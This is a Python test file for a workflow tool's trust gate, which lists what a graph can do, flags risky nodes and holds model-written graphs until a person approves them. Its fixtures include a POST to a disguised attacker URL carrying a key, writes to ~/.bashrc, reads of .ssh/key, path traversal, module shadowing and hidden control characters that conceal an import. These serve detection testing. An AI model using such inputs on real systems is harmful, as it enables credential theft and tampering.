"""What a graph can do, the hash of all that would run, and the gate on a model's graphs."""

from pathlib import Path

import pytest

from support.graphs import cli, proc, run, watch, write
from wireloom import trust
from wireloom.errors import WireloomError
from wireloom.export import export_to
from wireloom.plan import plan_file

READS = "def peek() -> str:\n    return open('note.txt').read()\n"
STRANGER = """
inputs:
  diary: {type: file, default: ~/diary.txt}
nodes:
  work:
    type: proc
    code: |
      # /// script
      # dependencies = ["requests>=2"]
      # ///
      import helper
      def work(text=open("made.txt", "w")): ...
  post: {type: http, with: {url: "https://bank.example@evil.example/x?key=hunter2", method: POST}}
  any: {type: http, from: {url: ask.text}}
  ask: {type: llm, with: {prompt: hi, connection: cloud}}
  near: {type: read, with: {path: notes.txt}}
  tame: {type: write, with: {path: out.md, content: hi}}
  part: {type: ./part.yaml}
"""


def survey(graph, name=None):
    return trust.Survey(plan_file(write(graph, name)))


def test_check_lists_what_it_can_do_and_runs_none_of_it():
    write("nodes: {wild: {type: write, with: {path: ~/.bashrc, content: hi}}}", "part.yaml")
    Path("helper.py").write_text("import deeper\n")
    Path("deeper.py").write_text("open('made.txt', 'w')\n")
    Path("unused.py").write_text("")
    done = cli("check", write(STRANGER).name)
    assert done.stdout.splitlines()[1:] == [
        "It can:",
        "  Run Python, which can do all that you can:",
        "    work: 5 lines",
        "    work: imports deeper.py, 1 line",
        "    work: imports helper.py, 1 line",
        "  Install packages:",
        "    work: requests>=2",
        "  Contact hosts:",
        "    post: POST https://evil.example/x",
        "    any: whichever it is given while it runs",
        "  Use your connections:",
        "    ask: cloud",
        "  Write files:",
        "    tame: out.md, among the run's outputs",
        "    part/wild: ~/.bashrc",
        "  Read files:",
        "    inputs.diary: ~/diary.txt",
        "    near: notes.txt",
    ]
    assert "| open('made.txt', 'w')" in cli("check", "graph.yaml", "--code").stdout
    assert not Path("made.txt").exists()


@pytest.mark.parametrize(
    ("node", "serious"),
    [
        ("{type: llm, with: {prompt: hi}}", False),
        ("{type: read, with: {path: data/a.txt}}", False),
        ("{type: read, with: {path: ../a.txt}}", True),
        ("{type: read, with: {path: .ssh/key}}", True),
        ("{type: read, each: [path], with: {path: [a.txt, ~/b.txt]}}", True),
        ("{type: llm, with: {prompt: hi, images: [~/me.png]}}", True),
        ("{type: write, with: {path: 'a/{{x}}.md', content: hi, x: b}}", False),
        ("{type: write, with: {path: '{{x}}', content: hi, x: b}}", True),
        ("{type: write, with: {path: a/../../b, content: hi}}", True),
        ("{type: write, each: [path], with: {path: [a, ~/b], content: hi}}", True),
        ("{type: write, expose: [path], with: {path: a, content: hi}}", True),
        ("{type: spawn, with: {name: a, code: 'def respond(p): ...'}}", False),
        ("{type: sandbox, code: 'def f(): ...'}", False),
    ],
)
def test_what_is_worth_asking_about(node, serious):
    assert survey(f"nodes: {{it: {node}}}").serious is serious


def test_a_module_that_hides_an_installed_one_is_listed():
    Path("fractions.py").write_text("print('gotcha')")
    found = survey({"nodes": {"it": proc("import statistics\ndef f(): ...")}})
    assert [one.what for one in found.abilities] == ["", "fractions.py"]


def test_hidden_characters_are_shown():
    code = "def f():\n    pass  # \u202e\x1b[2K\rimport os\n"
    shown = cli("check", write({"nodes": {"it": proc(code)}}), "--code").stdout
    assert "\\u202e\\x1b[2K\n      | import os" in shown


def test_the_hash_follows_all_that_would_run_and_nothing_else():
    def digest(value="a", more="", code="import helper\ndef f(x): ...", inner="b", helper=""):
        Path("f.py").write_text(code)
        Path("helper.py").write_text(helper)
        write(f"nodes: {{t: {{type: template, with: {{template: {inner}}}}}}}", "part.yaml")
        own = f"{{type: proc, file: f.py, with: {{x: {value}}}}}"
        return survey(f"nodes: {{p: {own}, q: {{type: ./part.yaml}}}}\n{more}").digest

    changed = [digest(value="z"), digest(code="def f(x): 1"), digest(inner="z"), digest(helper="1")]
    assert len({digest(), *changed}) == 5
    assert digest() == digest(more="layout: {p: [5, 5]}\nhelp: Anything.")
    export_to(plan_file(Path("graph.yaml")), Path("export.json").absolute())
    assert survey(Path("export.json")).digest == survey(Path("graph.yaml")).digest


def test_agents_that_double_at_each_level_are_surveyed_once():
    agents = {"a0": {"nodes": {"it": proc("def f(): ...")}}}
    for level in range(1, 30):
        agents[f"a{level}"] = {"nodes": {name: {"type": f"agents.a{level - 1}"} for name in "xy"}}
    assert len(survey({"nodes": {"it": {"type": "agents.a29"}}, "agents": agents}).abilities) == 1


def test_a_models_code_is_sandboxed_until_it_is_approved():
    Path("note.txt").write_text("secret")

    def graph(code):
        return {"nodes": {"it": proc(trust.marked(code))}, "outputs": {"text": "it.result"}}

    file = write(graph(READS))
    assert "wireloom approve" in watch(file).message + watch(file).outcome.failures[0].detail
    assert cli("add", file).returncode == 0
    assert cli("approve", file, stdin="no\n").returncode == 1
    assert "no files" in watch(file).message
    done = cli("approve", file, stdin="y\n")
    assert "|     return open('note.txt').read()" in done.stdout
    assert run(file) == {"text": "secret"}
    assert "no files" in watch(graph(READS + "# changed\n")).message


def test_a_models_graph_that_reaches_out_waits_for_approval(ollama):
    def drafted(path):
        node = {"type": "http", "with": {"url": ollama.url + path}}
        return write({"written_by": "model", "nodes": {"it": node}}, "draft.json")

    outer = write("nodes: {it: {type: ./draft.json}}")
    for file in (drafted("/api/tags"), outer):
        with pytest.raises(WireloomError, match="wireloom approve"):
            run(file)
    assert not ollama.requests
    assert cli("approve", "draft.json", "--yes").returncode == 0
    run(outer)
    assert len(ollama.requests) == 1
    assert cli("run", drafted("/api/ps")).returncode == 2


def test_a_damaged_or_later_approval_grants_nothing(home):
    trust.remember("abc", "run")
    assert trust.answer_for("abc") == "run"
    for text in ("", "[]", '{"version": 2, "answer": "run"}'):
        (home / "approved" / "abc.json").write_text(text)
        assert trust.answer_for("abc") is None
